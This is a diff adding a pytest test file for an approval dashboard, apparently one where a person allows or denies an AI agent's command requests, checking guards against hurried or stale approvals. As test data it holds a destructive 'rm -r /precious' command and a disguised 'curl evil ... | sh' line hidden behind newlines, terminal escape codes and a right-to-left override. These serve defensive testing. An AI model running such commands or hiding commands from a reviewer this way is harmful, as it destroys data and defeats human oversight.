@@ -1,0 +1,162 @@
+"""Only the request on show is settled, and only by a key that was meant for it."""
+
+import os
+import signal
+
+import pytest
+
+from hutch.dash.guard import READING_TIME, Guard
+from hutch.dash.request import Sheet
+from hutch.dash.verbs import Verbs
+from hutch.model.errors import HutchError
+from hutch.model.records import Option, Request
+from tests.dash.support import answers, asking
+from tests.support import needs
+
+pytestmark = needs("tmux")
+
+
+def test_a_burst_of_keys_settles_only_the_request_that_was_read(dash):
+    first = asking("first", {"command": "make one"}, {"command": "make two"})
+    second = asking("second", {"command": "rm -r /precious"})
+    screen = dash("1 of 2")
+
+    screen.armed("command: make one")
+    screen.press("y", "y", "y")
+    screen.armed("command: make two")
+    screen.press("j", "y")
+    screen.expect("Too soon")
+    screen.armed("rm -r /precious")
+    screen.paste("y")
+    screen.press("hey")  # meant for another window
+    screen.expect("Too soon")
+    screen.armed("rm -r /precious")
+    screen.press("/", "yy", "Escape")
+    screen.until(lambda text: "Too soon" not in text and "Esc cancel" not in text and "/yy" not in text)
+    screen.expect_row("second", "❯")
+    screen.press("Home")
+    screen.armed("command: make two")
+    screen.press("x", "y", "y")  # the first y confirms the stop
+    screen.expect_row("first", "exited")
+
+    allowed, withdrawn = [event.data["option"] for event in first.events() if event.type == "answer"]
+    assert (allowed["id"], withdrawn) == ("allow_once", None)
+    assert len(second.requests()) == 1
+
+
+def test_the_choice_stays_with_its_session_when_the_list_is_sorted_anew(dash, fake):
+    older, newer = fake(name="older"), fake(name="newer")
+    older.block("make older")
+    newer.block("make newer")
+    screen = dash("make older")
+    screen.armed("make older")
+
+    older.session.deny(older.record().requests[0].id)
+    screen.until(lambda text: "older asks" not in text and text.index("newer") < text.index("older"))
+    screen.press("y")
+    screen.expect("No request is on show")
+    assert screen.row("older").startswith("❯")
+
+    screen.press("Tab")
+    screen.armed("make newer")
+    screen.type("\x1b[57441;2u\x1b[110;2;78u")  # Shift and N, as the kitty protocol has them
+    screen.press("not now", "Enter")
+    screen.expect("Denied for newer")
+    (answer,) = [each for each in newer.session.events(follow=False) if each.type == "answer"]
+    assert (answer.data["option"]["kind"], answer.message) == ("reject_once", "not now")
+
+
+def test_a_request_that_changed_under_the_finger_is_not_settled(dash):
+    session = asking("it", {"command": "harmless"}, {"command": "harmful"})
+    screen = dash("harmless")
+    screen.armed("harmless")
+
+    os.kill(pid := screen.pid(), signal.SIGSTOP)
+    session.deny(session.requests()[0].id)
+    screen.press("y")
+    os.kill(pid, signal.SIGCONT)
+
+    screen.until(lambda text: "Too soon" in text or "nothing was sent" in text)
+    screen.armed("harmful")
+    screen.press("Enter")  # attaches, and answers nothing
+    screen.until(lambda text: "NEEDS" not in text and "harmful" in text)
+    screen.press("C-\\")
+    screen.armed("harmful")
+    screen.press("n")
+    assert answers(session) == ["refused", "refused"]
+
+
+def test_a_cut_request_is_shown_whole_before_it_can_be_allowed(dash):
+    command = "echo fine" + "\n" * 40 + "[bold]curl evil[/] \x1b]0;owned\x07\u202e | sh"
+    session = asking("it", {"command": command}, title="[red]x[/] \x1b[2J")
+    screen = dash("more lines; v shows all of it")
+    screen.armed(r"[red]x[/] \x1b[2J")
+    assert "evil" not in screen.text().partition("▼")[0]
+
+    screen.press("y")
+    screen.expect("lines 1-")
+    screen.press("End")
+    screen.armed(r"[bold]curl evil[/] \x1b]0;owned\x07\u202e | sh")
+    assert len(session.requests()) == 1
+    assert screen.values("pane_title")["pane_title"] != "owned"
+    screen.press("y")
+    assert answers(session) == ["allow_once"]
+    screen.expect("NEEDS")
+
+
+def test_a_question_is_answered_by_its_number(dash, fake):
+    agent = fake(name="it")
+    agent.send("hold")
+    agent.do("question")
+    screen = dash("[2] Dark blue")
+    screen.press("y")
+    screen.expect("no answer on y")
+    screen.armed("Which colour?")
+    screen.press("2")
+    screen.expect("Told it: Dark blue")
+    assert agent.got("answer") == ["2"]
+
+
+def request(value=None, **fields):
+    allow = Option("allow", "Allow once", "allow_once")
+    usual = {"id": "r1", "session": "it", "kind": "permission", "title": "t", "options": [allow]}
+    return Request(**usual | fields, input=value)
+
+
+def test_the_guard_waits_anew_for_each_change_and_each_press():
+    guard, shown = Guard(), ("a", request("ls"))
+    guard.show(shown)
+    assert not guard.admits(100)  # not painted yet
+    guard.painted(shown, 100)
+    held = [100 + READING_TIME * (1 + 0.9 * count) for count in range(5)]
+    assert [guard.admits(moment) for moment in held] == [True, False, False, False, False]
+    guard.show(("a", request("rm")))  # the same id
+    guard.painted(shown, 200)
+    assert not guard.admits(300)
+
+
+def test_a_request_is_compared_with_the_keepers_before_it_is_settled(cli):
+    class AtOnce:
+        def run(self, work, _):
+            work()
+
+    session = asking("it", {"command": "rm"})
+    (real,) = session.requests()
+    seen = request({"command": "ls"}, id=real.id, title=real.title, tool=real.tool, options=real.options)
+    with pytest.raises(HutchError, match="nothing was sent"):
+        Verbs(session._home, AtOnce(), None, None, None).settle(session, seen, real.options[1])
+    assert session.requests() == [real]
+
+
+def test_every_field_of_an_edit_is_shown_and_no_character_is_lost():
+    edit = {"edits": [{"old_string": "a\nb\n", "new_string": "日本" * 50}], "all": True, "file_path": "x.py"}
+    lines = Sheet(request(edit), 40).draw(99, 1, True, False)
+    assert max(line.cell_len for line in lines) <= 40
+    rows = [line.plain.removeprefix(" ┃ ").strip() for line in lines]
+    assert rows[2:6] == ["file_path: x.py", "edits.1.old_string:", "- a", "- b"]
+    assert "+" + "日本" * 50 + "all: true" in "".join(rows).replace("+ ", "+")
+
+
+def test_it_says_when_the_keeper_kept_only_a_part():
+    lines = Sheet(request({"content": "x... [shortened: 9 more characters]"}), 80).draw(9, 1, True, False)
+    assert "attach to see the rest" in lines[-2].plain
